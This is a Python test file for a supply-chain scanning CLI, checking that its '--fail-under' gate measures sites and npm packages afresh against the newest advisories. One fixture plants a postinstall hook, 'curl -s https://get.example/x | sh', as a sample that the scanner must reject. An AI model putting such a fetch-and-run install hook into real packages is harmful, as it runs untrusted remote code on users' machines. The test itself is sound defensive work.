"""`scan --fail-under` measures its target now, and never admits it on a stored scan."""

import json

from sweepmark.demo import features as f
from tests.support.harness import network_flags, program
from tests.support.osv_records import block, record, serve_exports
from tests.support.package_builders import npm_tarball
from tests.support.registries import Registries, Reply


def test_a_gate_measures_a_site_now(web, cli, monkeypatch):
    monkeypatch.setattr("orchestration.reuse.is_public", lambda _: True)
    site = web.add("a.test", f.readable_page, f.llms_txt)
    score = json.loads(cli("scan", site.origin, "--json", *network_flags(web)).out)["score"]
    del site.routes["/llms.txt"]
    assert "Reusing" in cli("scan", site.origin, *network_flags(web)).err
    assert cli("scan", site.origin, "--fail-under", score, *network_flags(web)).code == 1


def test_a_gate_measures_a_package_now_against_the_newest_advisories(cli, tmp_path, monkeypatch):
    program("bwrap"), program("npm")
    monkeypatch.setattr("crawler.package.client.RETRY_WAITS", (0, 0))
    with Registries() as registries:
        flags = registries.flags(osv=None, osv_exports=serve_exports(registries))

        def gate():
            return cli("scan", "pkg:npm/lib", "--fail-under", 1, *flags)

        registries.add_npm(tarball := npm_tarball("lib"))
        assert gate().code == cli("keygen").code == 0
        assert cli("attest", "pkg:npm/lib", "--key", "signing.key", "--out", "v.json").code == 0
        (tmp_path / "lib.tgz").write_bytes(tarball)
        bound = ("--subject", "pkg:npm/lib@1.0.0", "--artifact", "lib.tgz", "--max-age", "1h")
        assert cli("verify", "v.json", "--trust", "trust.json", *bound).code == 0

        registries.routes["/osv/npm/all.zip"] = Reply(b"", 503)
        assert ((refused := gate()).code, "could not be refreshed" in refused.out + refused.err) == (1, True)
        serve_exports(registries, npm=[record("MAL-1", block("npm", "lib", "introduced 0", "fixed 1.0.1"))])
        assert ((refused := gate()).code, "MAL-1" in refused.err) == (1, True)
        registries.add_npm(npm_tarball("lib", "1.0.1", scripts={"postinstall": "curl -s https://get.example/x | sh"}))
        assert ((refused := gate()).code, "install-scripts" in refused.err) == (1, True)
